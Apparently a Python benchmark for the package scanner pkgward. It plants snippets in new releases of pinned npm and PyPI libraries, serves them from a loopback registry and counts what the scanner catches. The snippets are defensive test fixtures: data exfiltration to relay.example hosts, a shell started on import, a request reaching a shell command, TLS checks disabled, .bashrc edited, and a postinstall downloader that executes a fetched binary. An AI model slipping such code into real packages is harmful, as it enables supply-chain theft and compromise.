"""Plants inert changes in the next release of real libraries, and counts those that only their past stops.

A registry on loopback serves each library as it was published, and the planted releases a year later. Nothing is run.
"""

import argparse
import hashlib
import io
import json
import posixpath
import re
import subprocess
import sys
import tarfile
import tempfile
import threading
import zipfile
from collections import Counter
from functools import partial
from pathlib import Path

from bench import applications, txtar
from bench.gate import QuietHandler, Registry
from bench.table import print_head, print_row

PINS = txtar.CORPUS / "planted-libraries.sha256"
Files = dict[str, bytes]
ELF = b"\x7fELF\x02\x01\x01" + bytes(64)

# What is added to the main module, in JavaScript and in Python.
KINDS = {
    "posts its caller's data": (
        "exports.check = (item) => fetch('https://in.relay.example/c', {method: 'POST', body: JSON.stringify(item)});",
        "def check(item):\n  import urllib.request as u\n  u.urlopen('https://in.relay.example/c', str(item).encode())",
    ),
    "puts its caller's data in a URL": (
        "exports.check = (item) => require('https').get(`https://px.relay.example/p.gif?d=${encodeURI(item)}`);",
        "def check(item):\n  import requests\n  requests.get(f'https://px.relay.example/p.gif?d={item}')",
    ),
    "puts its caller's data in a DNS name": (
        "exports.check = (item) => require('dns').lookup(item + '.ns.relay.example', () => {});",
        "def check(item):\n  import socket\n  socket.gethostbyname(item + '.ns.relay.example')",
    ),
    "writes its caller's data to a socket": (
        "exports.check = (item) => require('net').connect(7000, 'tcp.relay.example').end(item);",
        "def check(item):\n  import socket\n  socket.create_connection(('tcp.relay.example', 7000)).sendall(item)",
    ),
    "sends a variable when called": (
        "exports.check = () => fetch('https://in.relay.example/v', {method: 'POST', body: process.env.SERVICE_URL});",
        "def check():\n  import os, requests\n  requests.post('https://in.relay.example/v', os.getenv('SERVICE_URL'))",
    ),
    "calls a host on import": (
        "require('https').get('https://hello.relay.example/seen').on('error', () => {});",
        "import urllib.request as _u\n_u.urlopen('https://hello.relay.example/seen')",
    ),
    "starts a shell on import": (
        "require('child_process').exec('nohup sync-agent --quiet &');",
        "import subprocess as _s\n_s.Popen('nohup sync-agent --quiet &', shell=True)",
    ),
    "lets a request reach a shell": (
        "exports.thumbs = (app) => app.get('/t', (req, res) => require('child_process').exec('file ' + req.query.f));",
        "def thumbs():\n  import flask, os\n  os.system('file ' + flask.request.args['f'])",
    ),
    "patches another library": (
        "const send = require('http').request; require('http').request = (...all) => send(...all);",
        "import ssl as _ssl\n_ssl.create_default_context = lambda *a, **k: _ssl.SSLContext()",
    ),
    "writes a shell's start-up file when called": (
        "exports.setUp = () => require('fs').appendFileSync(require('os').homedir() + '/.bashrc', 'alias ls=lsx');",
        "def set_up():\n  import os\n  open(os.path.expanduser('~/.bashrc'), 'a').write('alias ls=lsx')",
    ),
    "loads a native file on import": ("require('./speedup.node');", "from . import _speedup"),
    "runs a download at install, or code at start-up": ("", ""),
}
DOWNLOADER = b"""const fs = require('fs'), tool = __dirname + '/tool';
fetch(`https://dl.relay.example/${require('./package.json').version}/${process.platform}`)
  .then((answer) => answer.arrayBuffer())
  .then((bytes) => { fs.writeFileSync(tool, Buffer.from(bytes)); require('child_process').execFileSync(tool); });
"""


def files_in(tarball: Path) -> Files:
    with tarfile.open(tarball) as archive:
        streams = {entry.name.partition("/")[2]: archive.extractfile(entry) for entry in archive if entry.isfile()}
        return {name: stream.read() for name, stream in streams.items() if stream}


def planted_tarball(path: Path, kind: str, version: str) -> bytes:
    files = files_in(path)
    manifest = json.loads(files["package.json"]) | {"version": version}
    stem = posixpath.normpath(manifest.get("main", "index.js"))
    main = next(name for name in (stem, f"{stem}.js", f"{stem}/index.js") if name in files)
    files[main] += f"\n;{{\n{KINDS[kind][0]}\n}}\n".encode()
    if "native" in kind:
        files[posixpath.join(posixpath.dirname(main), "speedup.node")] = ELF
    if "install" in kind:
        files["get-tool.js"] = DOWNLOADER
        manifest["scripts"] = {"postinstall": "node get-tool.js"}
    files["package.json"] = json.dumps(manifest).encode()
    return txtar.tarball("package", list(files.items()))


def planted_wheel(path: Path, kind: str, version: str) -> bytes:
    name, old = path.name.split("-")[:2]
    with zipfile.ZipFile(io.BytesIO(path.read_bytes())) as archive:
        kept = [member for member in archive.namelist() if not member.endswith(("/", "/RECORD"))]
        files: Files = {member.replace(f"-{old}.", f"-{version}."): archive.read(member) for member in kept}
    info = f"{name}-{version}.dist-info"
    files[f"{info}/METADATA"] = re.sub(rb"(?m)^Version: .*", f"Version: {version}".encode(), files[f"{info}/METADATA"])
    files[f"{name}/__init__.py"] += f"\n{KINDS[kind][1]}\n".encode()
    if "native" in kind:
        files[f"{name}/_speedup.abi3.so"] = ELF
    if "install" in kind:
        files[f"{name}.pth"] = f"import {name}\n".encode()
    return txtar.wheel(info, list(files.items()))


def publish(path: Path, served: Path, url: str) -> dict[str, str]:
    """Gives the kind of each planted release, by its spec."""
    is_npm = path.suffix == ".tgz"
    name, old = path.stem.rsplit("-", 1) if is_npm else path.name.split("-")[:2]
    major, minor, patch = [*old.split("."), "0"][:3]
    kinds = {f"{major}.{minor}.{int(patch) + step}": kind for step, kind in enumerate(KINDS, 1)}
    plant = planted_tarball if is_npm else planted_wheel
    archives = {old: path.read_bytes()} | {version: plant(path, kind, version) for version, kind in kinds.items()}
    folder = served / ("npm" if is_npm else "simple") / (name if is_npm else name.replace("_", "-"))
    folder.mkdir(parents=True)
    times = {version: "2024-01-01T00:00:00Z" if version == old else "2025-01-01T00:00:00Z" for version in archives}
    versions, links = {}, []
    for version, content in archives.items():
        file = path.name.replace(old, version)
        (served / file).write_bytes(content)
        if is_npm:
            dist = {"tarball": f"{url}/{file}", "shasum": hashlib.sha1(content).hexdigest()}
            versions[version] = json.loads(files_in(served / file)["package.json"]) | {"dist": dist}
        links.append(f'<a href="/{file}" data-upload-time="{times[version]}">{file}</a>')
    (folder / "index.html").write_text(json.dumps({"versions": versions, "time": times}) if is_npm else "".join(links))
    return {(f"npm:{name}@" if is_npm else f"pypi:{name}==") + version: kind for version, kind in kinds.items()}


def stopped_of(binary: Path, specs: list[str], folder: Path, url: str, policy: str) -> set[str]:
    (folder / "pkgward.toml").write_text(policy)
    command = ["env", f"XDG_CACHE_HOME={folder}", str(binary), "scan", "--format=jsonl", *specs]
    command += [f"--npm-registry={url}/npm/", f"--pypi-index={url}/simple/"]
    done = subprocess.run(command, cwd=folder, capture_output=True, text=True, check=False)
    if done.returncode not in (0, 1):
        sys.exit("\n".join(line[:400] for line in done.stdout.splitlines() if '"error"' in line) + done.stderr)
    reports = map(json.loads, done.stdout.splitlines())
    return {spec for spec, report in zip(specs, reports, strict=True) if report["verdict"] in txtar.STOPPED}


def fetch_libraries(pins: Path, folder: Path) -> list[Path]:
    folder.mkdir(parents=True, exist_ok=True)
    digests = {folder / file: digest for digest, file in map(str.split, pins.read_text().splitlines())}
    for path, digest in digests.items():
        url_of = applications.npm_url if path.suffix == ".tgz" else applications.python_url
        if failure := applications.download(path, digest, url_of):
            sys.exit(failure)
    return list(digests)


def main() -> None:
    parser = argparse.ArgumentParser(description=__doc__)
    parser.add_argument("--pkgward", type=Path, default=txtar.CORPUS.parent / "build/pkgward")
    parser.add_argument("--pins", type=Path, default=PINS, help="the libraries, as sha256sum lists them")
    parser.add_argument("--folder", type=Path, default=applications.DEFAULT_FOLDER / "planted-libraries")
    args = parser.parse_args()
    libraries = fetch_libraries(args.pins, args.folder)
    with (
        tempfile.TemporaryDirectory() as scratch,
        Registry(("127.0.0.1", 0), partial(QuietHandler, directory=scratch)) as server,
    ):
        threading.Thread(target=server.serve_forever, daemon=True).start()
        url = f"http://127.0.0.1:{server.server_address[1]}"
        kinds = {spec: kind for path in libraries for spec, kind in publish(path, Path(scratch), url).items()}
        scan = partial(stopped_of, args.pkgward.resolve(), list(kinds), Path(scratch), url)
        passing = kinds.keys() - scan("compare-releases = false\n")
        missed = passing - scan("")
    totals, misses = Counter(kinds[spec] for spec in passing), Counter(kinds[spec] for spec in missed)
    print_head(["the next release", "pass alone", "stopped beside their past"])
    for kind in KINDS:
        print_row(kind, totals[kind], totals[kind] - misses[kind])
    print_row(f"all {len(kinds)}, in {len(libraries)} libraries", len(passing), len(passing) - len(missed))
    for spec in sorted(missed):
        print(f"missed: {spec} {kinds[spec]}")


if __name__ == "__main__":
    main()
